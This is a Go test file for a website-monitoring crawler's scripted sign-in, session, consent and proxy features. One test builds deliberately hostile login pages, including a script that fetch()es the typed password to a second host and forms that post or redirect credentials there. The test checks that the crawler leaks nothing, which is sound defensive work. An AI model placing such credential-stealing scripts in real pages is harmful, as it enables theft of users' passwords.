package reach_test

import (
	"errors"
	"fmt"
	"io"
	"net/http"
	"slices"
	"strings"
	"sync"
	"sync/atomic"
	"testing"
	"time"

	"github.com/freshet/freshet/internal/service"
	"github.com/freshet/freshet/internal/service/pages"
	"github.com/freshet/freshet/internal/service/runs"
	"github.com/freshet/freshet/internal/service/sources"
	"github.com/freshet/freshet/internal/source"
	"github.com/freshet/freshet/internal/testkit/testapp"
	"github.com/freshet/freshet/internal/testkit/testsite"
)

const memberPassword = "correct horse&battery"

func signInSteps(password string) *string {
	return new(`- goto: /login
- fill: {select: "#user", value: clerk}
- fill: {select: "#password", value: "` + password + `"}
- click: button[type=submit]
`)
}

// club is a site for members. Strangers get what its turnAway answers.
type club struct {
	mu                sync.Mutex
	session           string
	attempts, signOut int
	// endAfter ends the session at that request for a page, from now.
	endAfter int
}

func serveClub(w *testapp.World, turnAway http.HandlerFunc, paths ...string) *club {
	c := new(club)
	pages := testapp.Town(paths...)
	form := func(note string) string {
		return `<title>Sign in</title><p>` + note + `</p><form method=post action=/login><input id=user name=user><input id=password name=password type=password><button type=submit>Go</button></form>`
	}
	w.Site.Fallback(func(out http.ResponseWriter, r *http.Request) {
		c.mu.Lock()
		defer c.mu.Unlock()
		out.Header().Set("Content-Type", "text/html")
		cookie, _ := r.Cookie("session")
		page, exists := pages[r.URL.Path]
		if exists { // the other requests come in no fixed order
			if c.endAfter--; c.endAfter == 0 {
				c.session = ""
			}
		}
		switch {
		case r.URL.Path == "/login" && r.Method == http.MethodPost:
			if c.attempts++; r.PostFormValue("user") != "clerk" || r.PostFormValue("password") != memberPassword {
				_, _ = io.WriteString(out, form("That is wrong."))
				return
			}
			c.session = fmt.Sprint("session-", c.attempts)
			http.SetCookie(out, &http.Cookie{Name: "session", Value: c.session, Path: "/", HttpOnly: true})
			http.Redirect(out, r, "/", http.StatusSeeOther)
		case r.URL.Path == "/login":
			_, _ = io.WriteString(out, form("Members only."))
		case strings.HasPrefix(r.URL.Path, "/bye"), r.URL.Path == "/logout":
			c.session, c.signOut = "", c.signOut+1
		case !exists:
			http.NotFound(out, r)
		case cookie == nil || cookie.Value != c.session:
			turnAway(out, r)
		default:
			_, _ = io.WriteString(out, page+`<footer><a href="/logout">Leave</a> <a href="/bye">Sign out</a></footer>`)
		}
	})
	return c
}

func (c *club) edit(change func()) {
	c.mu.Lock()
	defer c.mu.Unlock()
	change()
}

func (c *club) wantAttempts(t *testing.T, n int) {
	t.Helper()
	c.edit(func() {
		if c.attempts != n || c.signOut != 0 {
			t.Errorf("%d sign-ins and %d sign-outs, want %d and none", c.attempts, c.signOut, n)
		}
	})
}

func toSignIn(out http.ResponseWriter, r *http.Request) {
	http.Redirect(out, r, "/login?next="+r.URL.Path, http.StatusFound)
}

func TestSessionLastsAndIsRenewed(t *testing.T) {
	t.Parallel()
	for way, turnAway := range map[string]http.HandlerFunc{
		"redirect":  toSignIn,
		"not found": http.NotFound,
		"teaser":    func(out http.ResponseWriter, _ *http.Request) { _, _ = io.WriteString(out, testapp.Article("Join us")) },
	} {
		t.Run(way, func(t *testing.T) {
			w := testapp.NewWithBrowser(t, nil)
			paths := testapp.Numbered("/minutes/%d", 8)
			c := serveClub(w, turnAway, paths...)
			choices := testapp.Always()
			choices.SignIn = signInSteps(memberPassword)
			w.Baseline(choices)
			w.WantStored(append(paths, "/")...)

			w.Restart(func() {})
			w.Full()
			c.wantAttempts(t, 1)
			c.edit(func() { c.session = "" })
			w.Full()
			c.wantAttempts(t, 2)
			c.edit(func() { c.endAfter = 7 })
			w.WantCounts(w.Full(), source.Counts{Unchanged: 9, Excluded: 2})
			c.wantAttempts(t, 3)
			w.WantEvents()
		})
	}
}

func TestWrongPasswordIsTriedOnce(t *testing.T) {
	w := testapp.NewWithBrowser(t, nil)
	c := serveClub(w, toSignIn)
	page := source.Choices{Kind: new(source.SinglePage), SignIn: signInSteps("guessed-wrong")}
	for _, options := range []source.RunOptions{{}, {Full: true}, {RetrySignIn: true}, {}} {
		if run := w.Try(runs.CrawlRequest{Choices: page, RunOptions: options}); run.Status != source.Failed || !strings.Contains(run.Error, "sign-in was refused") {
			t.Errorf("the run is %s: %s", run.Status, run.Error)
		}
	}
	c.wantAttempts(t, 2)
	logged := w.WantEvents("failing")
	shown, err := w.App.Sources.Get(t.Context(), testapp.Name)
	w.Check(err)
	if all := fmt.Sprintf("%+v %+v %+v", logged, shown, shown.LastRun); strings.Contains(all, "guessed") || strings.Contains(all, "clerk") || !shown.Failing {
		t.Errorf("shown: %s", all)
	}

	// The steps as they are shown are the same steps, and cannot be turned to another host.
	w.Try(runs.CrawlRequest{Choices: source.Choices{SignIn: &shown.SignIn}})
	c.wantAttempts(t, 2)
	elsewhere := source.Choices{SignIn: new(strings.Replace(shown.SignIn, "/login", "http://example.org/login", 1))}
	if _, err := w.App.Sources.Edit(t.Context(), service.Selection{All: true}, sources.Change{Choices: elsewhere}); err == nil {
		t.Error("masked values were given to another host")
	}
	w.CrawlWith(source.Choices{SignIn: signInSteps(memberPassword)})
	w.WantEvents("baseline /", "recovered")
}

func TestSignInIsTriedAgainIfTheSiteNeverSawIt(t *testing.T) {
	w := testapp.NewWithBrowser(t, nil)
	c := serveClub(w, toSignIn)
	w.Site.Set("/login", "<p>Back in a moment.</p>")
	choices := source.Choices{Kind: new(source.SinglePage), SignIn: signInSteps(memberPassword), Timeout: new(source.Duration(4 * time.Second))}
	if run := w.Try(runs.CrawlRequest{Choices: choices}); !strings.Contains(run.Error, "step 2 (fill #user) failed: nothing on the page matches it") {
		t.Errorf("the run is %s: %s", run.Status, run.Error)
	}
	w.Site.Remove("/login")
	w.CrawlWith(source.Choices{Timeout: new(source.Duration(time.Minute))})
	c.wantAttempts(t, 1)
}

func TestWhatIsFilledInStaysOnItsHost(t *testing.T) {
	t.Parallel()
	form := `<input id=user name=user><input id=password name=password type=password><button type=submit>Go</button></form>`
	for way, serve := range map[string]func(site *testsite.Site, other string){
		"form": func(site *testsite.Site, other string) {
			site.Set("/login", `<form method=post action="`+other+`/take">`+form)
		},
		"script": func(site *testsite.Site, other string) {
			site.Set("/login", `<form onsubmit="return false" oninput="fetch('`+other+`/take?'+btoa(password.value))">`+form)
		},
		"redirected form": func(site *testsite.Site, other string) {
			site.Set("/login", `<form method=post action=/on>`+form)
			site.Redirect("/on", other+"/take", http.StatusTemporaryRedirect)
		},
		"redirected page": func(site *testsite.Site, other string) { site.Redirect("/login", other+"/login", http.StatusFound) },
	} {
		t.Run(way, func(t *testing.T) {
			w := testapp.NewWithBrowser(t, testapp.Town())
			other := testsite.New(t, testsite.Pages{"/login": `<form method=post action=/take>` + form})
			serve(w.Site, other.URL(""))
			run := w.Try(runs.CrawlRequest{Choices: source.Choices{SignIn: signInSteps(memberPassword)}})
			taken := slices.ContainsFunc(other.Requests(), func(r testsite.Request) bool { return strings.HasPrefix(r.URI, "/take") })
			if taken || run.Status != source.Failed || way != "script" && !strings.Contains(run.Error, "no goto step names") {
				t.Errorf("the other host got %v, and the run says: %s", other.Requests(), run.Error)
			}
		})
	}
}

const bookingPage = `<!doctype html><title>Appointments</title><link rel=stylesheet href=/style.css>
<div id=consent><button class=ghost>Accept</button><button onclick="document.cookie='agreed=1'; consent.remove()">Accept</button></div>
<main><h1>Appointments</h1><select id=office><option>Choose<option value=n>North<option value=s>South</select>
<input id=code><div id=list></div><button id=more>More</button><div style="height:6000px"></div><p id=last></p></main>
<script>
if (document.cookie.includes("agreed")) consent.remove();
const add = path => fetch(path).then(r => r.ok ? r.text() : "").then(text => list.innerHTML += "<p class=slots>" + text + "</p>");
office.onchange = () => add("/data/" + office.value);
more.onclick = () => code.value == "0123" && add("/data/more");
onscroll = () => scrollY > 3000 && (last.textContent = "That is all for this week.");
</script>`

func TestStepsAreTakenBeforeAPageIsRead(t *testing.T) {
	w := testapp.NewWithBrowser(t, testsite.Pages{"/": bookingPage})
	w.Site.Serve("/style.css", testsite.Reply{ContentType: "text/css", Body: ".ghost { display: none } #consent { position: fixed; inset: 0 }"})
	w.SetData("/n", "No free slots in the north office.")
	w.SetData("/more", "Next week is fully booked as well.")
	w.Baseline(source.Choices{Kind: new(source.SinglePage), Select: []string{"main"}, Steps: new(`
- click: "#consent button"
- click: {select: "#newsletter", optional: true}
- choose: {select: "#office", value: north}
- wait: .slots
- fill: {select: "xpath://input[@id='code']", value: 0123}
- click: "#more"
- scroll: end
- wait: 10ms`)})
	for _, part := range []string{"north office", "Next week", "That is all"} {
		if text := w.Text("/"); !strings.Contains(text, part) {
			t.Errorf("no %q in %q", part, text)
		}
	}
	w.SetData("/n", "One free slot on Tuesday in the north office.")
	w.Full()
	w.WantEvents("changed /")

	w.Site.Set("/", strings.Replace(bookingPage, ">North", ">Northern", 1))
	if run := w.Try(runs.CrawlRequest{RunOptions: source.RunOptions{Full: true}}); !strings.Contains(run.Error, `step 3 (choose #office) failed: the list has no choice "north"`) {
		t.Errorf("the run is %s: %s", run.Status, run.Error)
	}
	w.WantEvents("failing")
	picture, err := w.App.Sources.Picture(t.Context(), testapp.Name)
	if err != nil || http.DetectContentType(picture) != "image/jpeg" {
		t.Errorf("the picture has %d bytes: %v", len(picture), err)
	}
}

func TestConsentOfStepsServesTheWholeSite(t *testing.T) {
	w := testapp.NewWithBrowser(t, nil)
	pages := testapp.Town("/a", "/b")
	w.Site.Fallback(func(out http.ResponseWriter, r *http.Request) {
		_, stranger := r.Cookie("agreed")
		switch page, exists := pages[r.URL.Path]; {
		case r.Method == http.MethodPost:
			http.SetCookie(out, &http.Cookie{Name: "agreed", Value: "1"})
			http.Redirect(out, r, "/", http.StatusSeeOther)
		case !exists:
			http.NotFound(out, r)
		case stranger != nil:
			_, _ = io.WriteString(out, `<html><form method=post><button>Agree</button></form>`)
		default:
			_, _ = io.WriteString(out, page)
		}
	})
	w.Baseline(source.Choices{Steps: new("- click: button")})
	w.WantStored("/", "/a", "/b")
	w.WantCounts(w.Full(), source.Counts{Unchanged: 3})
}

func TestPageThatSetsACookieAndReloads(t *testing.T) {
	t.Parallel()
	for way, gate := range map[string]string{
		"script": `<html><body><script>document.cookie = "seen=1"; location.reload()</script>`,
		"markup": `<html><meta http-equiv="refresh" content="0">`,
	} {
		t.Run(way, func(t *testing.T) {
			w := testapp.NewWithBrowser(t, nil)
			var page atomic.Value
			page.Store(testapp.Article("Hours"))
			w.Site.Handle("/", func(out http.ResponseWriter, r *http.Request) {
				if _, err := r.Cookie("seen"); err == nil {
					_, _ = io.WriteString(out, page.Load().(string))
					return
				} else if way == "markup" {
					http.SetCookie(out, &http.Cookie{Name: "seen", Value: "1"})
				}
				_, _ = io.WriteString(out, gate)
			})
			w.Baseline(source.Choices{Kind: new(source.SinglePage)})
			page.Store(testapp.Edited("Hours", "It is closed on Monday."))
			w.Full()
			w.WantEvents("changed /")
		})
	}
}

func TestPageThatAnswersOnlyAPost(t *testing.T) {
	w := testapp.New(t, nil)
	var searches atomic.Int32
	var result atomic.Value
	result.Store(testapp.Article("Tenders"))
	w.Site.Handle("/", func(out http.ResponseWriter, r *http.Request) {
		if r.PostFormValue("year") != "2027" {
			http.Error(out, "use the form", http.StatusMethodNotAllowed)
			return
		}
		http.Redirect(out, r, fmt.Sprint("/results/", searches.Add(1)), http.StatusSeeOther)
	})
	w.Site.Fallback(func(out http.ResponseWriter, r *http.Request) {
		if !strings.HasPrefix(r.URL.Path, "/results/") || r.Method != http.MethodGet {
			http.NotFound(out, r)
			return
		}
		_, _ = io.WriteString(out, result.Load().(string))
	})
	w.Baseline(source.Choices{Body: new("year=2027")})
	w.Full()
	result.Store(testapp.Edited("Tenders", "A new tender for the harbour is open."))
	w.Full()
	w.WantEvents("changed /")
}

func TestOnlyTheInstallationsAdminSetsAProxy(t *testing.T) {
	w := testapp.New(t, testapp.Town())
	w.Baseline(source.Choices{Org: new("council")})
	clerk := w.App.As(service.Caller{Role: service.Admin, Org: "council", Remote: true})
	proxy := source.Choices{Proxy: new(w.Site.URL("")), Kind: new(source.SinglePage)}
	_, added := clerk.Sources.Add(t.Context(), sources.NewSource{Address: "https://example.org/", Choices: proxy})
	_, changed := clerk.Sources.Edit(t.Context(), service.Selection{All: true}, sources.Change{Choices: source.Choices{Proxy: new("off")}})
	_, extracted := clerk.Pages.ExtractURL(t.Context(), "https://example.org/", pages.ExtractOptions{Request: pages.RequestIn(proxy)})
	for _, err := range []error{added, changed, extracted} {
		if !errors.Is(err, service.ErrProxyRight) {
			t.Errorf("got %v", err)
		}
	}
}

func TestASinglePageWhoseSelectorMissesIsNotSaidToBeReadOtherwise(t *testing.T) {
	w := testapp.New(t, testsite.Pages{"/": testsite.Page("Kettle", "<p>It costs 20 euros.</p>")})
	run := w.Try(runs.CrawlRequest{Choices: source.Choices{Kind: new(source.SinglePage), Select: []string{".price"}}})
	if !strings.Contains(run.Error, "choose the part to watch again") || len(run.Warnings) > 0 {
		t.Errorf("the run says %q, and warns %q", run.Error, run.Warnings)
	}
}
